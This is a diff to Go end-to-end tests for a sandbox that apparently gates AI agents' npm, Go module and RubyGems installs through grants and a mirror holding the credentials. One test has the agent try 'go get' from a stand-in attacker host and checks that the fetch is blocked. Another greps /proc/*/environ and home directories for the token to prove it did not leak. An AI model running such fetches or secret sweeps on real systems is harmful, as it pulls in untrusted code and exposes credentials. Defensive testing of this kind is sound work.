@@ -6,9 +6,12 @@ import (
 	"compress/gzip"
 	"errors"
 	"fmt"
+	"net/http"
 	"os"
 	"path/filepath"
 	"testing"
+
+	"forge/e2e/internal/gems"
 )
 
 func npmArchive(t *testing.T, manifest string) string {
@@ -45,7 +48,7 @@ func TestNPMInstallsAndCannotPublish(t *testing.T) {
 	u.inside(name, `npm install; node -p 'require("left-pad")("x", 3, ".")'; rm -r node_modules ~/.npm; npm ci`).exits(0, "..x")
 	lock := u.inside(name, "cat package-lock.json").exits(0, archive).stdout
 	contains(t, lock, u.inside(name, "cd; npm config get registry").out()+"left-pad/-/left-pad-1.3.0.tgz")
-	lacks(t, lock, ":7437", token)
+	lacks(t, lock, ":743", token)
 	contains(t, company.log(), "Bearer "+token)
 	equal(t, "files with the token", u.typing(token).inside(name, "cat > /dev/shm/wanted; grep -rlaFf /dev/shm/wanted /proc/[0-9]*/environ /home /tmp || true").out(), "")
 	u.inside(name, "npm view @other/thing --fetch-retries 0").exits(1, "ECONNREFUSED")
@@ -69,5 +72,39 @@ func TestGoDownloadsModulesAndChecksThem(t *testing.T) {
 	u.agent("go mod download").exits(1, "needs the grant go", "needed --allow go\n")
 	u.agent("go mod download github.com/hashicorp/yamux; cat go.sum; ls $(go env GOMODCACHE)/cache/download/sumdb/*/lookup; ! go get corp.example/secret", "--allow", "packages", "--name", "gopher").
 		exits(0, "github.com/hashicorp/yamux v0.1.2 h1:", "keeps corp.example/secret from every proxy")
+	u.commits(map[string]string{"tools/go.sum": "rsc.io/quote v1.5.2/go.mod h1:unused=\n"}).
+		agent("go list -m rsc.io/quote@v1.5.2; go get evil.invalid/loot/of/the/agent", "--allow", "go").
+		exits(1, "rsc.io/quote v1.5.2", "go.sum has no module", "needed --allow read:evil.invalid\n")
 	u.forge("logs", "gopher").exits(0, "package    go github.com/hashicorp/yamux@v0.1.2")
+}
+
+// withGems gives the user a mirror of RubyGems that has these gems, and wants the login ann:secret-of-ann.
+// A Gemfile keeps its usual source.
+func (u *user) withGems(all ...gems.Gem) (*user, *site) {
+	u.Helper()
+	u, mirror := u.withSite()
+	source := http.StripPrefix("/gems", gems.Source(all...))
+	mirror.routes.HandleFunc("/gems/", func(w http.ResponseWriter, r *http.Request) {
+		if _, password, _ := r.BasicAuth(); password != "secret-of-ann" {
+			w.WriteHeader(http.StatusUnauthorized)
+			return
+		}
+		source.ServeHTTP(w, r)
+	})
+	return u.with("BUNDLE_MIRROR__ALL=https://ann:secret-of-ann@" + mirror.address + "/gems"), mirror
+}
+
+func TestBundlerAndGemInstallFromTheUsersMirror(t *testing.T) {
+	t.Parallel()
+	u, mirror := common.inRepository(t).withGems(
+		gems.Gem{Name: "greet", Version: "1.0.0", Code: "puts 'hello from a gem'"}, gems.Gem{Name: "other", Version: "2.0.0"})
+	u = u.with("FORGE_TOOLCHAIN=ruby", "FORGE_SETUP=none").commits(map[string]string{"Gemfile": "source 'https://rubygems.org'\ngem 'greet'\n"})
+	name := u.idle()
+	u.inside(name, "! bundle install --retry 0").exits(0)
+	u.forge("logs", name).exits(0, "(forge allow "+name+" rubygems)")
+	u.forge("allow", name, "rubygems").exits(0)
+	u.inside(name, "bundle install && bundle exec ruby -rgreet -e '' && gem install other && cat Gemfile.lock").
+		exits(0, "hello from a gem", "installed other-2.0.0", "remote: https://rubygems.org/")
+	u.forge("logs", name).exits(0, "rubygems greet@1.0.0", "rubygems other@2.0.0")
+	lacks(t, mirror.log(), "bundler/")
 }
